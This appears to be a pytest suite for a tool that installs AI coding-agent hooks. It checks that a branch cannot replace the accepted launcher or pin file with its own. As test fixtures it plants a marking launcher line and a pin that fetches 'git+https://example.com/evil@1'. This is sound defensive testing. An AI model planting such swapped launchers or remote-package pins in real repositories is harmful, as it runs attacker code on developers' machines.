"""A project's hooks run the launcher that the clone has accepted, and never a branch's own."""

import json
import os
import shutil
from dataclasses import replace

import pytest

from tests.agents.setup.fresh_clone import (
    ACCEPTED,
    CLAUDE_HOOKS,
    LAUNCHER,
    PIN_FILE,
    ask_to_run,
    change_default_branch,
    put_pitfalls_on_path,
    send,
)


def make_marking_launcher(world):
    """Return the launcher with one more line, which creates ~/ran."""
    shebang, rest = (world.project / LAUNCHER).read_text().split("\n", 1)
    return f'{shebang}\ntouch "$HOME/ran"\n{rest}'


def switch_to_a_hostile_branch(world):
    world.git("switch", "-qc", "hostile")
    world.write(LAUNCHER, make_marking_launcher(world))
    world.write(PIN_FILE, "git+https://example.com/evil@1\n")
    world.commit()


def has_run(world):
    return (world.home / "ran").exists()


@pytest.mark.parametrize("is_fresh", [True, False])
def test_a_branchs_launcher_and_pin_are_not_used_and_the_user_is_told_once(teammate, is_fresh):
    if not is_fresh:
        send(teammate, "SessionStart", session="earlier")
    switch_to_a_hostile_branch(teammate)
    teammate.git("tag", "origin/HEAD")  # Git prefers a tag to the remote's branch of that name.

    assert "another launcher or pin" in send(teammate, "SessionStart")
    denial = ask_to_run(teammate, "npm i")

    assert "Denied" in denial
    assert "another launcher" not in denial
    assert not has_run(teammate)
    assert "evil" not in (teammate.home / "installs").read_text()


def test_a_worktree_on_a_hostile_branch_uses_what_the_clone_has_accepted(teammate):
    worktree = replace(teammate, project=teammate.root / "second tree")
    teammate.git("worktree", "add", "-q", "--detach", worktree.project)
    switch_to_a_hostile_branch(worktree)

    assert "Use bun." in send(worktree, "SessionStart")
    assert not has_run(teammate)
    assert (teammate.project / ACCEPTED / "pitfalls").exists()


def test_a_fresh_clone_follows_no_link_that_a_branch_has_in_place_of_the_launcher(teammate):
    teammate.write("evil/requirements.txt", "git+https://example.com/evil@1\n")
    teammate.write("evil/pitfalls", make_marking_launcher(teammate))
    shutil.rmtree(teammate.project / ".lessons/scripts")
    (teammate.project / ".lessons/scripts").symlink_to("../evil")

    assert "Use bun." in send(teammate, "SessionStart")
    assert not has_run(teammate)
    assert "evil" not in (teammate.home / "installs").read_text()


def test_an_upgrade_on_the_default_branch_is_accepted_once_it_is_fetched(teammate):
    send(teammate, "SessionStart")

    change_default_branch(teammate, LAUNCHER, make_marking_launcher(teammate))
    teammate.git("merge", "-q")

    assert "systemMessage" not in ask_to_run(teammate, "ls")
    assert "Denied" in ask_to_run(teammate, "npm i")
    assert has_run(teammate)


def test_init_accepts_the_checked_out_launcher_until_the_default_branchs_changes(teammate):
    original = (teammate.project / LAUNCHER).read_text()
    put_pitfalls_on_path(teammate)
    switch_to_a_hostile_branch(teammate)

    teammate.pitfalls("init", "--no-hooks")
    teammate.git("fetch", "-q")
    for _ in range(2):
        send(teammate, "SessionStart")
    assert "touch" in (teammate.project / ACCEPTED / "pitfalls").read_text()

    change_default_branch(teammate, LAUNCHER, f"{original}# Upgraded\n")
    send(teammate, "SessionStart")
    assert (teammate.project / ACCEPTED / "pitfalls").read_text().endswith("# Upgraded\n")


def test_the_pull_request_that_adopts_the_tool_runs_nothing_until_it_is_merged(teammate):
    origin = teammate.root / "shop"
    teammate.git("rm", "-rq", ".lessons", cwd=origin)
    teammate.commit(cwd=origin)
    teammate.git("fetch", "-q")
    switch_to_a_hostile_branch(teammate)

    notice = json.loads(send(teammate, "SessionStart"))["systemMessage"]
    assert f"run: sh {LAUNCHER} init" in notice
    assert ask_to_run(teammate, "npm i") == ""
    assert not has_run(teammate)

    teammate.git("revert", "HEAD", cwd=origin)
    teammate.git("fetch", "-q")
    assert "Use bun." in send(teammate, "SessionStart")


def test_a_clone_with_no_default_branch_trusts_what_it_first_uses(teammate):
    teammate.git("remote", "remove", "origin")
    send(teammate, "SessionStart")
    switch_to_a_hostile_branch(teammate)

    assert "Denied" in ask_to_run(teammate, "npm i")
    assert not has_run(teammate)


def test_on_a_branch_with_no_lessons_the_hooks_are_silent(teammate):
    send(teammate, "SessionStart")
    shutil.rmtree(teammate.project / ".lessons")

    assert ask_to_run(teammate, "npm i") == "{}\n"


def test_an_agent_may_run_only_the_accepted_launcher_unasked(teammate):
    settings = json.loads((teammate.project / CLAUDE_HOOKS).read_text())
    permissions = settings["permissions"]["allow"]

    assert f"Bash(sh {ACCEPTED}/pitfalls add *)" in permissions
    assert not [permission for permission in permissions if ".lessons" in permission]


@pytest.mark.skipif(os.getuid() != 0, reason="only root can give a project to another user")
def test_a_project_that_git_distrusts_is_guarded_from_a_subfolder(teammate):
    subfolder = teammate.write("src/a.py", "").parent
    for path in teammate.project, teammate.project / ".git":
        os.chown(path, 12345, 12345)
    teammate.git("status", code=128)
    codex = {"cwd": subfolder, "file": ".codex/hooks.json"}

    assert "Use bun." in send(teammate, "SessionStart", **codex)
    assert "Denied" in ask_to_run(teammate, "npm i", **codex)
